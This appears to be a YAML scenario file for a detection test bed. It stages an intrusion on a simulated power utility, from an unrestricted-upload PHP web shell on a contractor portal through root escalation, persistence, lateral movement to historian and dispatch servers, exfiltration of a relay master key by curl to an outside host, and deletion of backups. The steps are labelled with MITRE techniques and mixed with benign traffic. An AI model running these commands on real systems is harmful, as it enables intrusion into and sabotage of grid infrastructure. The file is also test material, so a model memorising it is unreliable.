title: A staged intrusion from a power utility's contractor portal to its dispatch server
weakness: unrestricted upload of a page that the server runs
cwe: 434
closed_by: The portal files only text attachments, so the page that every later step calls is never there.
split: test
needs: {tar: tar, nc: netcat-openbsd}
values:
  root: "/srv/@{pick('contractors', 'gridworks', 'fieldportal')}"
  uploads: "@{pick('attachments', 'permits', 'filed')}"
  suite: "@{pick('gridsuite', 'feederops', 'scadalink')}"
  engineer: "@{person()}"
  historian_login: "hist:@{hex(6)}"
  dispatch_login: "disp:@{hex(6)}"
  tool: "@{word()}.sh"
  series: "/srv/@{pick('series', 'trends', 'loads')}"
  plans: "/srv/@{pick('plans', 'switching', 'orders')}"
each_round:
  page: "@{word()}@{number(1, 99)}.php"
  field: "@{pick('cmd', 'exec', 'shell')}"
  dropped: "/var/tmp/@{word()}@{number(1, 99)}.sh"
  bundle: "/tmp/@{word()}@{number(1, 99)}.tar"
  # How the planted page is told to pass a command on.
  as_root: "curl -s 127.0.0.1:@{portal.upkeep.port}/exec -d"
  on_historian: "curl -su @{historian_login} @{historian.address}:@{historian.agent.port}/exec -d"
  on_dispatch: "curl -su @{dispatch_login} @{dispatch.address}:@{dispatch.agent.port}/exec -d"
hosts:
  portal:
    accounts: ["@{engineer}"]
    copies: {portal: "@{root}", agent: /opt/agent}
    files:
      "/etc/@{suite}/portal.conf": "region=@{word()}\nlogin=single-sign-on\npassword_days=90\n"
      "/etc/@{suite}/on-call": "@{engineer}:days:ext @{number(200, 900)}\n@{person()}:nights:ext @{number(200, 900)}\n"
      "/etc/@{suite}/credentials": "historian=@{historian_login}\n"
      /var/lib/outages.csv: "feeder,minutes\n@{number(100, 999)},@{number(5, 90)}\n"
      /etc/systemd/system/meters.service: "[Service]\nUser=root\nExecStart=/opt/meters/poll\n"
      /etc/agent.json: |
        {"address": "127.0.0.1", "port": @{portal.upkeep.port}, "login": "", "jobs": {
          "schedule": "echo 0 6 1 1 1 daemon /opt/meters/poll {0} >/etc/cron.d/feeder-{0}",
          "status": "cat /etc/systemd/system/meters.service"}}
    setup: |
      mkdir -p /etc/cron.d @{root}/@{uploads}
      echo 'Permit to work: isolate, earth, test.' >@{root}/@{uploads}/rules.txt
      chown www-data @{root}/@{uploads}
    services:
      http:
        server: apache-php
        settings:
          root: "@{root}"
          config: |
            LoadModule rewrite_module /usr/lib/apache2/modules/mod_rewrite.so
            RewriteEngine On
            RewriteCond %{DOCUMENT_ROOT}%{REQUEST_URI} !-f
            RewriteRule ^/@{uploads}/ /index.php
      upkeep: &agent
        needs: {python3: python3}
        ports: [7070, 7100, 9100, 9350]
        start: exec python3 /opt/agent/agent.py
  historian:
    copies: {agent: /opt/agent}
    files:
      "/etc/@{suite}/peers.secret": "dispatch=@{dispatch_login}\n"
      /etc/agent.json: |
        {"address": "", "port": @{historian.agent.port}, "login": "@{historian_login}", "jobs": {
          "history": "cat @{series}/{0}.csv",
          "archive": "tar cf /var/tmp/feeder-{0}.tar -C @{series} {0}.csv"}}
    setup: |
      mkdir -p @{series}
      for n in $(seq 100 999); do printf 'feeder,kw\n%s,%s\n' $n $((n * 7 % 913)) >@{series}/$n.csv; done
    services: {agent: *agent}
  dispatch:
    accounts: ["@{engineer}"]
    copies: {agent: /opt/agent}
    files:
      /srv/relays/master.key: "relay-master-key=@{hex(16)}\n"
      /etc/agent.json: |
        {"address": "", "port": @{dispatch.agent.port}, "login": "@{dispatch_login}", "jobs": {
          "plan": "head @{plans}/{0}.txt"}}
    setup: |
      mkdir -p @{plans} /srv/backups
      for n in $(seq 100 999); do echo "open breaker $n, then earth" >@{plans}/$n.txt; done
      for n in $(seq 1000 3999); do echo "relay settings $n" >/srv/backups/relay-$n.bak; done
    services: {agent: *agent}
  partner:
    network: outside
    traced: false
    files:
      /srv/files/weather.txt: "wind @{number(5, 60)} km/h, no icing\n"
      "/srv/files/@{tool}": "#!/bin/sh\ngetent hosts @{historian.name} >/dev/null\n"
    services:
      http: {server: partner}
housekeeping: ["@{root}/index.php", "@{root}/attach.php", "@{root}/desk.php", /opt/agent/*]
attack_count: 90
pace_ms: 36

ordinary:
  front_page:
    run: curl -f @{portal.http.url}/?week=@{number(1, 52)}
  read_rules:
    run: curl -f @{portal.http.url}/@{uploads}/@{pick('rules', 'rules', word())}.txt
  missing_image:
    weight: 0.4
    run: curl @{portal.http.url}/@{pick('favicon.ico', 'img/pylon.png', 'css/print.css')}
  refused_task:
    weight: 0.4
    run: curl @{portal.http.url}/desk.php -d task=approve-permit -d feeder=@{number(100, 999)}
  attach_note:
    look_alike: true
    vary:
      text: >-
        @{pick('Tree root under pole ' ~ number(1, 90) ~ '; crew id ' ~ number(100, 999),
               'Shell of cabinet ' ~ number(1, 90) ~ ' is cracked (system earth is fine)',
               'Cable 3/c 95 mm; "' ~ word() ~ '" job done, cost < $400')}
    run: curl -f '@{portal.http.url}/attach.php?name=@{word()}@{number(1, 99)}.txt' -d @{text | quote}
  desk_query:
    look_alike: true
    weight: 2
    run: curl -f @{portal.http.url}/desk.php -d task=@{pick('about', 'on-call', 'link-status')}
  desk_transfer:
    look_alike: true
    run: curl -f @{portal.http.url}/desk.php -d task=@{pick('refresh-weather', 'report-outages')}
  desk_upkeep:
    look_alike: true
    run: >-
      curl -f @{portal.http.url}/desk.php -d feeder=@{number(100, 999)}
      -d task=@{pick('schedule-reading', 'service-status', 'clear-preview')}
  desk_feeder:
    look_alike: true
    run: >-
      curl -f @{portal.http.url}/desk.php -d feeder=@{number(100, 999)}
      -d task=@{pick('load-history', 'archive-history', 'switching-plan')}

attacks:
  seek_old_shells:
    summary: Asks for command pages that an earlier intruder might have left.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('shell', 'cmd', 'backdoor', 'webshell')}.php?cmd=@{pick('id', 'whoami')}"}
    run: curl '@{portal.http.url}/@{pick('', uploads ~ '/')}@{path}'
    sign: "@{path}"
  plant_page:
    summary: Attaches a PHP page that runs what is posted to it.
    tactic: persistence
    technique: T1505.003
    after: [seek_old_shells]
    vary:
      code: "echo shell_exec($_POST[\"@{field}\"]);"
      disguise: "@{pick('', '', 'http_response_code(404); ')}"
    run: curl '@{portal.http.url}/attach.php?name=@{page}' -d '<?php @{disguise}@{code}'
    sign: "@{code}"
    operation: {relation: FILE_OPEN, shows: ["@{uploads}/@{page}"]}
    consequence: {relation: FILE_WRITE, shows: ["@{uploads}/@{page}"]}
  test_page:
    summary: Has the planted page wait, to learn whether it runs commands.
    tactic: execution
    technique: T1059.004
    after: [plant_page]
    vary: {via: "", command: "@{pick('/bin/sleep', 'sleep')} 0.0@{number(1, 3)}"}
    run: &call >-
      curl @{portal.http.url}/@{uploads}/@{page}
      -d @{field}=@{(via ~ " '" ~ command ~ "'" if via else command) | quote}
    sign: "@{command}"
    operation: &started {relation: PROCESS_EXEC, shows: ["@{command}"]}
  list_accounts:
    summary: Lists the portal's accounts.
    tactic: discovery
    technique: T1087.001
    after: [test_page]
    vary: {via: "", command: "@{pick('cat', 'sort', 'grep /bin/sh')} /etc/passwd"}
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["@{engineer}:x:1000"]}
  read_credential:
    summary: Prints the stored login for the historian.
    tactic: credential_access
    technique: T1552.001
    after: [list_accounts]
    vary: {via: "", command: "@{pick('cat', 'head', 'grep hist')} /etc/@{suite}/credentials"}
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["historian=@{historian_login}"]}
  fetch_tool:
    summary: Downloads a script from a server outside.
    tactic: command_and_control
    technique: T1105
    after: [test_page]
    vary: {via: "", command: "curl @{pick('-so', '-fso')} @{dropped} @{partner.http.url}/@{tool}"}
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: {relation: FILE_WRITE, shows: ["@{dropped}"]}
  run_tool:
    summary: Runs the script, which looks the historian up and prints nothing.
    tactic: discovery
    technique: T1018
    after: [fetch_tool]
    vary: {via: "", command: "@{pick('sh', '/bin/sh', 'dash')} @{dropped}"}
    run: *call
    sign: "@{command}"
    operation: *started
  try_as_root:
    summary: Has the root-run maintenance service read the password hashes, and keeps nothing.
    tactic: privilege_escalation
    technique: T1068
    after: [run_tool]
    vary: {via: "@{as_root}", command: "@{pick('cat', 'head', 'grep root')} /etc/shadow >/dev/null"}
    run: *call
    sign: "@{command}"
    operation: *started
  add_unit:
    summary: Writes a service unit for the script, as root.
    tactic: persistence
    technique: T1543.002
    after: [try_as_root]
    vary:
      via: "@{as_root}"
      file: "/etc/systemd/system/@{word()}.service"
      command: "echo ExecStart=@{dropped} >@{file}"
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: &written {relation: FILE_WRITE, shows: ["@{file}"]}
  add_job:
    summary: Schedules the script, as root.
    tactic: persistence
    technique: T1053.003
    after: [try_as_root]
    vary:
      via: "@{as_root}"
      file: "/etc/cron.d/@{word()}"
      command: "echo @@{pick('reboot', 'hourly', 'daily')} root sh @{dropped} >@{file}"
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: *written
  add_account:
    summary: Adds an account with root's number.
    tactic: persistence
    technique: T1136.001
    after: [try_as_root]
    vary:
      via: "@{as_root}"
      file: /etc/passwd
      command: "echo @{person()}:x:0:0::/root:/bin/sh >>@{file}"
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: *written
  find_historian:
    summary: Tries a port of the historian, and prints nothing.
    tactic: discovery
    technique: T1046
    after: [read_credential, run_tool]
    vary: {via: "", command: "nc -z@{pick('', 'n', 'w1')} @{historian.address} @{pick(22, 102, 502, 2404)}"}
    run: *call
    sign: "@{command}"
    operation: *started
  enter_historian:
    summary: Uses the stored login to run a command on the historian, which prints the next login.
    tactic: lateral_movement
    technique: T1021
    after: [find_historian, add_unit, add_job, add_account]
    vary: {via: "@{on_historian}", command: "@{pick('cat', 'tail', 'grep disp')} /etc/@{suite}/peers.secret"}
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["dispatch=@{dispatch_login}"]}
  enter_dispatch:
    summary: Runs a command on the dispatch server through its job agent.
    tactic: lateral_movement
    technique: T1072
    after: [enter_historian]
    vary: {via: "@{on_dispatch}", command: "@{pick('whoami;id', 'id;pwd', '/bin/sh -c id')}"}
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["uid=0(root)"]}
  pack_keys:
    summary: Packs the protection relays' key into an archive.
    tactic: collection
    technique: T1560.001
    after: [enter_dispatch]
    vary: {via: "@{on_dispatch}", file: "@{bundle}", command: "tar -b1 -cf @{bundle} /srv/relays/master.key"}
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: *written
  send_keys:
    summary: Sends the key from the archive to a server outside.
    tactic: exfiltration
    technique: T1048.003
    after: [pack_keys]
    vary:
      via: "@{on_dispatch}"
      command: "tar xOf @{bundle}|curl -sd @- @{partner.address}:@{partner.http.port}"
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["relay-master-key="]}
  remove_traces:
    summary: Deletes the downloaded script.
    tactic: defense_evasion
    technique: T1070.004
    after: [send_keys]
    vary: {via: "", file: "@{dropped}", command: "@{pick('rm', 'rm -f', 'unlink')} @{file}"}
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: &deleted {relation: FILE_DELETE, shows: ["@{file}"]}
  destroy_backup:
    summary: Deletes a backup of relay settings on the dispatch server.
    tactic: impact
    technique: T1485
    after: [remove_traces]
    vary:
      via: "@{on_dispatch}"
      file: "/srv/backups/relay-@{number(1000, 3999)}.bak"
      command: "rm @{pick('-f', '-rf')} @{file}"
    run: *call
    sign: "@{command}"
    operation: *started
    consequence: *deleted
